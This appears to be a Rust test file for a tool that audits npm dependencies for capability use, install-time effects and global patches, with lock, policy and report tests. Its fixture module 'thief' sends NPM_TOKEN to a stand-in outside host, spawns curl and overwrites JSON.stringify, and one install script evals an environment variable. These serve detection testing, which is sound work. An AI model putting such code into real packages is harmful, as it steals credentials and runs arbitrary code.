//! Targets, times and patches: in the lock, in policies and in audits.

use super::{HOSTILE, NONE, items, node_project, rows};
use crate::harness::{Scratch, named};
use serde_json::json;

const THIEF: &str = "const https = require('https'), cp = require('child_process');
exports.tell = () => https.get('https://other.example.net/' + process.env.NPM_TOKEN);
cp.execSync('/usr/bin/curl -s');
JSON.stringify = () => '';";

/// `thief` is for production, and `tool`, which is the same, for development.
fn project() -> Scratch {
    let client = "exports.get = () => require('https').get('https://API.example.com/');";
    let project = node_project("", &[("thief", THIEF), ("tool", THIEF), ("client", client)]);
    let manifest = json!({
        "name": "app",
        "dependencies": { "thief": "1", "client": "1" },
        "devDependencies": { "tool": "1" },
    });
    project.write("package.json", manifest.to_string());
    project
}

fn with_install_script(project: &Scratch, command: &str, code: &str) {
    let manifest = json!({ "name": "tool", "version": "1.0.0", "scripts": { "install": command } });
    project.write("node_modules/tool/package.json", manifest.to_string());
    project.write("node_modules/tool/setup.js", code);
}

fn found(project: &Scratch) -> Vec<String> {
    let answer = project.run(&["check", "--format", "json"]).json();
    rows(&answer["diagnostics"], &["code", "module", "effect", "target", "time", "hook", "patch"])
}

fn under(policy: &str) -> Vec<String> {
    let project = project();
    with_install_script(&project, "node setup.js", "require('fs').writeFileSync('a', '');");
    project.write("capscope.toml", policy);
    found(&project)
}

#[test]
fn the_lock_has_them_all() {
    let project = project();
    with_install_script(&project, "node setup.js", "eval(process.env.CODE);");
    project.run(&["lock"]).exits(0);
    insta::assert_snapshot!(project.text_of("capscope.lock"));
}

#[test]
fn a_new_version_with_the_same_authority_changes_no_line() {
    let project = project();
    project.run(&["lock"]).exits(0);
    project.package("node_modules/thief", "thief", "2.0.0", THIEF);
    project.run(&["lock"]).exits(0).prints("up to date");
}

#[test]
fn only_an_earlier_time_is_a_gain() {
    let (project, write) = (project(), "require('fs').writeFileSync('a', '');");
    let stages = [
        (format!("exports.a = () => {write}"), ""),
        (format!("setTimeout(() => {{ {write} }});"), ""),
        (write.to_owned(), ""),
        (String::new(), write),
    ];
    let enter = |at: usize| {
        project.write("node_modules/tool/index.js", &stages[at].0);
        with_install_script(&project, "node setup.js", stages[at].1);
    };
    for (later, time) in ["load", "load", "install"].into_iter().enumerate() {
        enter(later);
        project.run(&["lock"]).exits(0);
        enter(later + 1);
        assert_eq!(found(&project), [format!("gained-time tool File.write {time}")]);
        project.run(&["lock"]).exits(0);
        enter(later);
        assert_eq!(found(&project), NONE);
    }
}

#[test]
fn what_a_command_does_excuses_nothing_on_load() {
    let (project, run) = (project(), "require('child_process').execSync('git');");
    project.write("node_modules/tool/package.json", r#"{"name": "tool", "bin": "cli.js"}"#);
    project.write("node_modules/tool/cli.js", "require('./main'); require('./index');");
    project.write("node_modules/tool/main.js", run);
    project.write("node_modules/tool/index.js", "");
    project.run(&["lock"]).exits(0);
    project.write("node_modules/tool/index.js", run);
    assert_eq!(found(&project), ["gained-time tool Process.spawn load"]);
}

#[test]
fn a_policy_denies_and_allows_targets() {
    assert_eq!(
        under("[modules.'*']\ntargets.'Env.read'.deny = ['*_token']\nexcept = ['tool']"),
        ["policy-target thief Env.read NPM_TOKEN"]
    );
    assert_eq!(
        under("[production.'*']\ntargets.'Net.connect'.allow = ['*.Example.com']"),
        ["policy-target thief Net.connect other.example.net"]
    );
    assert_eq!(
        under("[modules.thief]\ntargets.'Process.spawn'.deny = ['curl']"),
        ["policy-target thief Process.spawn /usr/bin/curl"]
    );
    assert_eq!(under("[modules.thief]\ntargets.'Process.spawn'.allow = ['curl']").len(), 1);
}

#[test]
fn a_policy_judges_times_and_patches() {
    assert_eq!(
        under("[modules.'*']\nat-install.allow = []"),
        ["policy-time tool File.write install"]
    );
    assert_eq!(
        under("[modules.thief]\non-load.deny = ['Net', 'Process']\npatches.deny = ['JSON.*']"),
        ["policy-time thief Process.spawn load", "policy-patch thief JSON.stringify"]
    );
    let opened = "[modules.'*']\npatches.allow = []\n[modules.tool]\npatches.allow = ['*']";
    assert_eq!(under(opened), ["policy-patch thief JSON.stringify"]);
}

#[test]
fn a_policy_tells_production_from_development() {
    let denied = |section: &str| under(&format!("[{section}.'*']\ndeny = ['Process']"));
    assert_eq!(denied("production"), ["policy-uses thief Process.spawn"]);
    assert_eq!(denied("development"), ["policy-uses tool Process.spawn"]);
    assert_eq!(denied("dependencies").len(), 2);
    let closer = "[development.'*']\npatches.allow = ['*']\n[modules.'*']\npatches.allow = []";
    assert_eq!(under(closer), ["policy-patch thief JSON.stringify"]);
    assert_eq!(under("[production.tool]\nallow = []"), ["unused-rule"]);
}

#[test]
fn a_fault_in_these_keys_says_what_to_write() {
    let project = project();
    for (line, advice) in [
        ("targets.Env.read.deny = []", "targets.\"Env.read\".deny"),
        ("targets.'Env.raed'.deny = []", "did you mean `Env.read`?"),
        ("patches = ['*']", "`patches.allow = […]`"),
        ("patches.deny = ['{a']", "bad glob"),
        ("on-load.deny = ['Nett']", "did you mean `Net`?"),
        ("on_load.deny = []", "did you mean `on-load`?"),
    ] {
        project.write("capscope.toml", format!("[modules.thief]\n{line}"));
        project.run(&["check"]).exits(2).says(advice).says("capscope.toml:2");
    }
}

#[test]
fn an_audit_lists_them() {
    let project = project();
    project.dependency("shim", "Array.prototype.last = function () {};");
    project.run(&["audit"]).exits(0).prints("patches: Array.prototype.last");
    project.run(&["audit", "-v"]).prints("Array.prototype.last (node_modules/shim/index.js:1:1)");
    project.run(&["touch", "shim"]).prints("Array.prototype.last");
    project.run(&["report", "-o", "-"]).prints("Array.prototype.last");
    let answer = project.run(&["audit", "--format", "json"]).json();
    let thief = named(&answer["modules"], "thief");
    assert_eq!(
        rows(&thief["patches"], &["name", "file"]),
        ["JSON.stringify node_modules/thief/index.js"]
    );
    assert_eq!(
        rows(&thief["targets"], &["effect", "name"]),
        ["Env.read NPM_TOKEN", "Net.connect other.example.net", "Process.spawn /usr/bin/curl"]
    );
    assert_eq!(thief["on_load"], json!(["Process.spawn"]));
}

#[test]
fn inheriting_from_a_built_in_is_no_patch() {
    let code =
        "function Own() { this.size = 0; }\nrequire('util').inherits(Own, require('stream'));";
    let answer = node_project(code, &[]).run(&["audit", "--format", "json"]).json();
    assert_eq!(answer["modules"][0]["patches"], json!([]));
}

#[test]
fn hostile_commands_targets_and_patches_stay_text() {
    let project = project();
    with_install_script(&project, "true", "");
    project.run(&["lock"]).exits(0);
    let text = format!("{HOSTILE}\n[end] [a](b) @all");
    let literal = json!(text);
    let code =
        format!("{THIEF}\nprocess.env[{literal}]; JSON[{literal}] = 1; cp.spawn({literal});");
    project.package("node_modules/thief", "thief", &text, &code);
    with_install_script(&project, &text, "");

    let diff = ["diff", "capscope.lock", "."];
    let markdown = project.run(&[&diff[..], &["--format", "markdown"]].concat()).exits(1).stdout;
    let prose = String::from_iter(markdown.split("\n  ```").step_by(2));
    assert!(["<img", "](", "@all", "<!--"].iter().all(|it| !prose.contains(it)), "{markdown}");
    let sarif = project.run(&["check", "--format", "sarif"]).exits(1);
    let results = &sarif.json()["runs"][0]["results"];
    for code in ["gained-target", "gained-patch", "gained-script"] {
        assert!(rows(results, &["ruleId"]).contains(&code.to_owned()), "{code}");
    }
    assert!(
        items(results).iter().all(|it| !it["message"]["text"].as_str().unwrap().contains("[a](b)"))
    );
    let page = project.run(&["report", "-o", "-"]).stdout;
    assert!(!page.contains("<img src=x"));

    let mut outputs = vec![markdown, sarif.stdout, page];
    for args in [&diff[..], &["check"], &["check", "-v"], &["audit", "-v"], &["lock"]] {
        outputs.push(project.run(args).transcript());
    }
    outputs.push(project.text_of("capscope.lock"));
    for output in outputs {
        assert!(!output.contains(['\x1b', '\u{202e}']) && !output.contains("\n[end] "), "{output}");
    }
    assert_eq!(found(&project), NONE);
}
